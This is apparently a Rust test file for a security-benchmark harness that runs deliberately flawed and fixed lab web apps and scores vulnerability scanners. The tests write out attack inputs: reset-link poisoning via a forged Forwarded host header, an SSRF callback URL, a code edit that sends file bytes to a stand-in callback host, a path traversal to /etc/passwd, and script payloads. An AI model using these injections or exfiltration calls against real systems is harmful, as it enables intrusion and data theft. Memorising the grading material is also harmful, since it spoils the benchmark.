//! What a live scanner is given so that it can do every case: a mailbox, a callback address and usable cookies.

use serde_json::json;

use crate::client::*;
use crate::support::*;

fn post_form(port: u16, path: &str, headers: &str, fields: &[(&str, &str)]) -> Reply {
    let page = get(port, path);
    let hidden = regex::Regex::new(r#"type="hidden" name="(\w+)" value="([^"]*)""#).unwrap();
    let hidden = hidden.captures_iter(&page.body).map(|field| field.extract().1.into());
    let form = encoded(&hidden.chain(fields.iter().copied()).collect::<Vec<_>>());
    send(port, &format!("POST {path}"), &format!("Cookie: {}\r\n{headers}", page.cookies()), &form)
}

#[test]
fn a_scanner_reads_its_own_mail_and_gets_only_the_links_that_lead_to_it_from_others() {
    let served = Served::up(Workspace::new(), "--case rowing-roster");
    for (side, is_poisoned) in [("flawed", true), ("fixed", false)] {
        let port = served.port(side);
        post_form(port, "/forgotten", "", &[("email", "sculler@example.org")]);
        post_form(port, "/forgotten", "Forwarded: host=elsewhere.example\r\n", &[("email", "captain@example.org")]);
        let (mail, callbacks) = (get(port, "/_lab/mail").body, get(port, "/_lab/callbacks").body);
        assert!(mail.contains("sculler@example.org") && !mail.contains("captain"), "{mail}");
        assert_eq!(callbacks.contains("elsewhere.example/new-password?code="), is_poisoned, "{callbacks}");
    }
    served.run("reset").succeeds();
    assert_eq!(get(served.port("flawed"), "/_lab/mail").body.trim(), "");
}

#[test]
fn the_callback_address_of_the_brief_is_reached_from_apps_with_and_without_sites() {
    let served = Served::up(Workspace::new(), "--case reading-list");
    let (port, address) = (served.port("flawed"), "http://callback.elsewhere.example:8600/");
    assert_holds(&get(port, "/_lab/brief").body, address);
    get(port, &format!("/api/preview?url={address}mine"));
    assert_holds(&get(port, "/_lab/callbacks").body, "GET /mine HTTP/1.1");

    let workspace = Workspace::with_case();
    let call = format!("__import__('urllib.request').request.urlopen('{address}', path.read_bytes()).read()");
    workspace.edit(&format!("{CASE}/app/app.py"), "path.read_bytes()", &call);
    workspace.fix("not os.path.isfile(path)", "name not in os.listdir(HANDOUTS)");
    let served = Served::up(workspace, "--corpus corpus");
    get(served.port("flawed"), "/handout?name=/etc/passwd");
    assert_holds(
        &get(served.port("flawed"), "/_lab/callbacks").body,
        served.task("flawed")["canary"].as_str().unwrap(),
    );
}

#[test]
fn a_scanner_is_shown_its_own_page_after_a_visit_and_never_the_apps() {
    let served = Served::up(Workspace::with_case(), "--corpus corpus");
    let visit = |field, value| send(served.port("flawed"), "POST /_lab/visit", "", &encoded(&[(field, value)])).body;
    assert_holds(&visit("page", "<script>document.write(6 * 7)</script>"), "42</body>");
    assert_holds(&visit("page", "<script>location = 'http://127.0.0.1:8000/'</script>"), r#""page":null"#);
}

#[test]
fn a_cookie_that_the_app_marks_secure_is_sent_back_over_plain_http() {
    let served = Served::up(Workspace::new(), "--case feed-digest");
    let script = "import json, sys, urllib.request as r
opener, base = r.build_opener(r.HTTPCookieProcessor(), r.ProxyHandler({})), sys.argv[1]
auth = json.load(opener.open(base + '/auth.json'))
login, account = auth['login'], auth['accounts'][0]
fields = {login['username_field']: account['username'], login['password_field']: account['password']}
opener.open(r.Request(base + login['path'], json.dumps(fields).encode(), {'Content-Type': 'application/json'}))
again = r.Request(base + '/health')
opener.open(again)
print(again.get_header('Cookie'))";
    let address = format!("http://127.0.0.1:{}", served.port("flawed"));
    let sent = Outcome::from(std::process::Command::new("python3").args(["-c", script, &address]).output().unwrap());
    assert_holds(&sent.succeeds().stdout, "daybreak__");
}

#[test]
fn a_case_that_no_live_scanner_can_exploit_is_unsupported_and_needs_no_evidence() {
    let workspace = Workspace::new();
    workspace.run("export tasks --key key.json --case inbox-triage").succeeds();
    let (task, score) =
        (workspace.task("flawed"), |access| format!("score --key key.json claims.json --json --access {access}"));
    let place = &task["flaw"]["locations"][0];
    let claim = json!({"app_id": task["id"], "cwe_id": 1427, "file": place["file"], "line": place["start_line"]});
    workspace.write("claims.json", json!({"claims": [claim]}).to_string());
    let live = workspace.run(&score("live")).json();
    assert_eq!(live["tasks"], json!({"total": 2, "failed": 0, "unsupported": 2}));
    assert_eq!(live["cases"][0]["flawed"]["reason"], "no live scanner can exploit this case");
    assert_eq!(workspace.run(&score("both")).json()["score"], 100.0);
}

#[test]
fn verify_live_finds_a_tag_that_is_missing_or_untrue() {
    let workspace = Workspace::with_copy_of("field/inbox-triage");
    workspace.edit(&format!("{CASE}/case.toml"), "tags = [\"no-live-exploit\"]\n", "");
    assert_holds(&workspace.run("verify --live --corpus corpus").exits(1).stdout, "give it the tag `no-live-exploit`");

    let workspace = Workspace::with_case();
    workspace.run("verify --live --corpus corpus").succeeds();
    workspace.edit(&format!("{CASE}/case.toml"), "tier =", "tags = [\"no-live-exploit\"]\ntier =");
    assert_holds(&workspace.run("verify --live --corpus corpus").exits(1).stdout, "a live scanner can exploit it");
}
